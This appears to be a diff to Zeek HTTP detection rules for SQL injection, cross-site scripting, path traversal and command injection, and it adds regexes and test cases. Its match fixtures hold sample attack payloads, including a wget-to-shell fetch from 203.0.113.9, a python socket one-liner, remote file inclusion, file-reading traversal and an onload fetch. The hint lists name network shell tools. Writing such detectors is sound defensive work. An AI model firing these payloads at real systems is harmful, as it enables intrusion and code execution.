@@ -9,14 +9,15 @@ falsepositives: [Database consoles and search pages that take SQL as input]
 logsource: {product: zeek, service: http}
 detection:
   in_uri:
-    decoded_uri|contains: &sql_hints ["'", '"', select, sleep, benchmark, ' or ', ' and ', 'order by', '/\*', xp_cmd]
+    decoded_uri|contains: &sql_hints ["'", '"', select, sleep, benchmark, ' or ', ' and ', 'order by', ' having ', '/\*', xp_cmd]
     decoded_uri|re|i: &sql
       - '\bunion(\s|/\*.*?\*/|\()+((all|distinct)(\s|/\*.*?\*/)+)?(/\*!\d*)?select\b'
       - '[''")](\s|/\*\*/)*(or|and|xor|\|\|)(\s|/\*\*/|\()*([''"][\w%]*[''"]|\b\d+)\s*(=|<|>|like\b)\s*[''"\d(]'
-      - '=-?\d+\)*\s+(or|and)\s+(not\s+)?\(?\d+\s*[=<>]\s*[\d(]'
+      - '=-?\d+\)*\s+(or|and|having)\s+(not\s+)?\(?\d+\s*[=<>]\s*[\d(]'
       - '(\b(or|and|select)\s|[;|,])\s*\(?(sleep|pg_sleep|benchmark)\(\d|\bwaitfor\s+delay\s+'''
-      - '(''\)*|=-?\d+)\s+(order|group)\s+by\s+\d+\s*(--|#)|\w''\)*\s*(--[ -]*|#)(&|$)|''\s*or\s+(true|''?1''?)\s*(--|#|&|$)'
+      - '(''\)*|=-?\d+)\s+(order|group)\s+by\s+\d+\s*(--|#)|\w''\)*\s*(--[ -]*|#|/\*)(&|$)|''\s*or\s+(true|''?1''?)\s*(--|#|&|$)'
       - '\b(or|and)\s+\(*(select\s|(extractvalue|updatexml|ascii|substring|ord|convert|cast)\(.*(select|@@|user\(|version\())'
+      - '=[\w-]*''\)*\s*(or|and)\s+\(*(length|ascii|substr(ing)?|mid|if|left)\([^&]*\)\s*[=<>]'
       - '[''\d];\s*(drop\s+table|insert\s+into|exec\s+(master|xp_)|declare\s+@)|\bfrom\s+information_schema\.'
   in_body: {decoded_body|contains: *sql_hints, decoded_body|re|i: *sql}
   in_headers: {decoded_headers|contains: [union, "' or", "' and", 'sleep(', waitfor], decoded_headers|re|i: *sql}
@@ -28,6 +29,9 @@ sshids:
       - {uri: '/item?id=1+UNION%20SELECT+name+FROM+users'}
       - {uri: '/item?id=7 AND 4821=4821'}
       - {uri: /login, request_body: 'user=admin&password=x%27+or+1%3D1--'}
+      - {uri: "/item?id=1' and length(database())>3 and 'x'='x"}
+      - {uri: "/login?user=admin'/*"}
+      - {uri: '/item?id=1 having 1=1'}
       - {uri: /, user_agent: "x' AND SLEEP(5)-- -"}
     no_match:
       - {uri: '/search?q=credit+union+selection'}
@@ -44,12 +48,16 @@ falsepositives: [Editors and playgrounds for web pages]
 logsource: {product: zeek, service: http}
 detection:
   in_uri:
-    decoded_uri|contains: &script_hints ['<script', alert, 'prompt(', 'confirm(', document.cookie, onerror, onload]
+    decoded_uri|contains: &script_hints ['<script', 'alert(', 'alert (', 'alert`', 'prompt(', 'confirm(', 'eval(', document.cookie]
     decoded_uri|re|i: &script
       - '<script[^>]*>[^<]{0,120}(\b(alert|prompt|confirm)\s*[(`]|document\.cookie|fromcharcode|console\.log\()'
       - '[\s/"'']on[a-z]{4,12}\s*=\s*["'']?[^<>"]{0,60}(\b(alert|prompt|confirm|eval)\s*[(`]|document\.cookie)'
       - 'javascript:\s*(alert|prompt|confirm|eval)\s*[(`]|["''];\s*alert\('
   in_parameter: {decoded_uri|contains: '<script', decoded_uri|re|i: '(=|^/)[^<&]{0,40}<script[^>]*>[^<]{0,200}</script'}
+  in_tag:
+    decoded_uri|contains: &tag_hints ['<img', '<svg', '<body', '<iframe', '<input', '<video', '<details']
+    decoded_uri|re|i: &tag '=["''>]{0,3}<[a-z]+[\s/]([^>]*[\s/"''])?(on[a-z]{4,12}\s*=|src=["'']?javascript:)'
+  in_form_tag: {decoded_body|contains: *tag_hints, decoded_body|re|i: *tag}
   in_form: {decoded_body|contains: '<script', decoded_body|re|i: '(^|&)\w+=["''>]{0,3}<script[^>]*>[^<]{0,200}</script>(&|$)'}
   in_body: {decoded_body|contains: *script_hints, decoded_body|re|i: *script}
   in_headers: {decoded_headers|contains: ['<script', onerror=], decoded_headers|re|i: *script}
@@ -61,7 +69,9 @@ sshids:
     match:
       - {uri: '/find?q=%253Cscript%253Ealert(1)%253C/script%253E'}
       - {uri: /comment, request_body: 'text=<img src=x onerror=alert(document.domain)>'}
-    no_match: {uri: '/alerts?onload=init&script=main.js'}
+      - {uri: "/find?q=<svg/onload=fetch('//a.example')>"}
+      - {uri: '/find?q="><iframe src=javascript:go()>'}
+    no_match: [{uri: '/alerts?onload=init&script=main.js'}, {uri: '/preview?html=<img src=a.png alt=online>'}]
 ---
 title: Path traversal or file inclusion
 id: 6ce61aee-4935-43db-a8e3-abfaffeeb62a
@@ -73,11 +83,15 @@ falsepositives: [A file manager that takes paths as parameters]
 logsource: {product: zeek, service: http}
 detection:
   in_uri:
-    decoded_uri|contains: &path_hints ['..', /etc/, /proc/, .ini, 'php://', 'expect://', 'file://', '\xc0']
+    decoded_uri|contains: &path_hints [
+      '../', '..\', '..;', etc/passwd, etc/shadow, proc/self/, win.ini, boot.ini, 'php://', 'expect://', 'file://', '\xc0\xae',
+      page=http, include=http]
     decoded_uri|re|i: &path
       - '(\.\.+;?[/\\]+){5}|(\\xc0\\xae){2}|\.\.\\xc[01]\\x[a9]'
       - '\.\.+;?[/\\]+(etc/|proc/|var/log|root/|bin/|windows[/\\]|winnt[/\\]|boot\.ini|web-inf|\.ssh|\.env|wp-config|web\.config)'
       - '[=/"]/?(etc/(passwd|shadow)\b|proc/self/)|=[a-z]:[/\\]+(windows[/\\]+win|boot)\.ini'
+      - '^(/\.\.){3}/|=(\.\.[/\\]+){2,}[\w./-]*(\.(php|txt|conf|ini|log|ya?ml|db|bak|py)|flag)(&|$)'
+      - '\.php\?(page|include)=https?://[\d.:]+/[^&]*\.(txt|php)'
       - '=(php://(filter|input)|expect://)|\bsystem\s+["'']file://'
   in_body: {decoded_body|contains: *path_hints, decoded_body|re|i: *path}
   condition: 1 of in_*
@@ -88,7 +102,10 @@ sshids:
       - {uri: '/view?page=..%2f..%2fetc%2fhosts'}
       - {uri: '/cgi-bin/.%2e/.%2e/.%2e/bin/sh'}
       - {uri: '/index.php?page=php://filter/resource=config'}
-    no_match: {uri: /css/../../images/logo.png}
+      - {uri: '/view?file=../../../config.php'}
+      - {uri: /../../../secret}
+      - {uri: '/index.php?page=http://10.0.0.66/a.txt?'}
+    no_match: [{uri: /css/../../images/logo.png}, {uri: '/thumb.php?src=../../../images/logo.png'}]
 ---
 title: Command or code injection
 id: e20bb276-3274-4ce1-8ad3-15e898b556ea
@@ -101,13 +118,16 @@ logsource: {product: zeek, service: http}
 detection:
   in_uri:
     decoded_uri|contains: &shell_hints [
-      whoami, uname, wget, curl, 'cat ', 'nc ', ncat, 'ping ', 'sleep ', 'echo ', 'ls ', /bin/, /dev/tcp, powershell, cmd,
-      ';id', '|id', ' id', '`id', '(id', ';ls', '|ls', ' ls', config, busybox, '${ifs', 'net user', 'system(', 'exec(',
-      passthru, phpinfo, java.lang, ognl, classloader, __class__, _prepend_]
+      whoami, 'uname -', 'wget ', 'curl ', 'tftp ', 'cat ', 'nc ', 'ping ', 'sleep ', 'echo ', 'ls ', /bin/, /dev/tcp, powershell,
+      'cmd /', cmd.exe, 'bash -', ipconfig, ifconfig,
+      ';id', '|id', ' id', '`id', '(id', ';ls', '|ls', ' ls', busybox, '${ifs', 'net user', 'system(', 'exec(',
+      passthru, phpinfo, java.lang, ognl, classloader, __class__, _prepend_, hostname, ' dir', '&&dir', '|dir', ';dir', ';pwd', '|pwd', ' pwd',
+      ' -c ', ' -e ', 'cd /', 'chmod ', '{{7']
     decoded_uri|re|i: &shell
       - '([;|`]|&&|& |\$\(|\d(\n|\\x0a))\s*(whoami|uname -\w|i[fp]config|net user|ls -\w|cat /|(nc|ncat) -?\w|ping -[cn] ?\d|sleep \d|busybox )'
       - '([;|`]|&&|\$\()\s*((wget|curl|tftp) [^&]*(://|\d+\.\d+\.)|/bin/(ba)?sh\b|bash -[ci]|powershell(\.exe)? -|cmd(\.exe)? /c)'
-      - '=([\d.]*|localhost)\s*(;|\||&&)\s*(id|ls|pwd)\s*(&|#|$)|`id`|\$\(id\)|\$\{ifs\}|/dev/tcp/\d|cmd\.exe\?/c'
+      - '=([\d.]*|localhost)\s*(;|\|\|?|&&)\s*((id|ls|pwd|dir|hostname)\s*([&#;]|$)|(cat|ls|echo) \S)|`id`|\$\(id\)|\$\{ifs\}|/dev/tcp/\d|cmd\.exe\?/c'
+      - '([;|`]|&&|\$\()\s*((python[23]?|perl|ruby) -[ce] |cd /(tmp|var|dev)|chmod (\+x|7\d\d) )|=\{\{7\*.?7.?\}\}'
       - '\b(system|shell_exec|passthru)\([''"$]|\bphpinfo\(\)|auto_prepend_file ?='
       - 'java\.lang\.(runtime|processbuilder)\W.{0,60}(getruntime|start\(|exec)|@ognl\.|class\.module\.classloader|__class__\.__(mro|base|init)'
   in_body: {decoded_body|contains: *shell_hints, decoded_body|re|i: *shell}
@@ -120,10 +140,15 @@ sshids:
     match:
       - {uri: /ping, request_body: 'ip=127.0.0.1%3B+cat+%2Fetc%2Fhosts'}
       - {uri: '/setup.cgi?x=;wget http://203.0.113.9/a -O- |sh'}
+      - {uri: '/ping?ip=127.0.0.1;cat flag.txt'}
+      - {uri: '/ping?ip=10.0.0.1 %26%26 dir'}
+      - {uri: '/ping?ip=;id;'}
+      - {uri: '/ping?ip=a;python3 -c "import socket"'}
       - {uri: /cgi-bin/status, user_agent: '() { :;}; echo hello'}
     no_match:
       - {uri: '/ad;sz=300x250;id=7;cat=news;ls=1'}
       - {uri: '/api?fields=name|id&sort=id'}
+      - {uri: '/list?page=2&&dir=asc;hostname=a'}
 ---
 title: JNDI look-up
 id: bc65d9cb-0f30-46d3-8bcf-74244077dc58
